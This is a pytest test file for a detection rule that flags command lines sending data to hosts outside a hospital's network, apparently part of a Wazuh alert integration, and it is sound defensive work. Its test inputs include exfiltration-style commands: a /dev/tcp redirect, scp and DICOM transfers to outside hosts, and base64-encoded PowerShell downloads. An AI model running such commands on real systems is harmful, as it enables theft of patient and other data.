import base64

import pytest

from rules.detections.destinations import outside_destinations
from tests.wazuh_integration.raw_alerts import windows
from wazuh_integration.alert import Alert, Host, Rule
from wazuh_integration.event import Event
from wazuh_integration.parser import Parser


def ran(command):
    host = Host("1", "pacs1.hospital.co.uk", "192.0.2.10")
    return Alert("1", 0, "", Rule("1", 3, "x"), host, account="ann@trust.org", event=Event(command=command))


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        ("storescu -aec PACS 203.0.113.9 104 a.dcm", ("203.0.113.9",)),
        ("storescu pacs.elsewhere.org 104 a.dcm", ("pacs.elsewhere.org",)),
        ("scp a.csv eve@Files.Example.NET:/in", ("files.example.net",)),
        (r"copy a.csv \\other.co.uk\in", ("other.co.uk",)),
        ("cat a > /dev/tcp/203.0.113.9/80", ("203.0.113.9",)),
        ("pwsh -enc " + base64.b64encode("iwr https://a.example/x".encode("utf-16-le")).decode(), ("a.example",)),
    ],
)
def test_an_outside_destination_is_found(command, expected):
    assert outside_destinations(ran(command)) == expected


@pytest.mark.parametrize(
    "command",
    [
        "scp a 10.1.2.3:/in",
        "scp a 192.0.2.77:/in",
        "curl http://127.0.0.1/ https://files.hospital.co.uk/ https://mail.trust.org/ http://db.corp.local/",
        r"C:\Apps\Viewer\4.18.2.7\viewer.exe Version=4.2.1.7 4.0.0.0",
        "storescu a.dcm 104; run.sh 8080; [System.IO]::File",
        "<Task xmlns='http://schemas.microsoft.com/task'>",
    ],
)
def test_own_places_versions_and_files_are_no_destinations(command):
    assert outside_destinations(ran(command)) == ()


def test_the_sites_own_public_networks_are_inside():
    hidden = base64.b64encode("iwr http://203.0.113.7/a".encode("utf-16-le")).decode()
    raw = windows(4688, commandLine=f"scp a 203.0.113.9: & scp a 198.51.100.9: & pwsh -enc {hidden}")
    assert outside_destinations(Parser(["203.0.113.0/24"]).parse(raw)) == ("198.51.100.9",)
    assert len(outside_destinations(Parser().parse(raw))) == 3
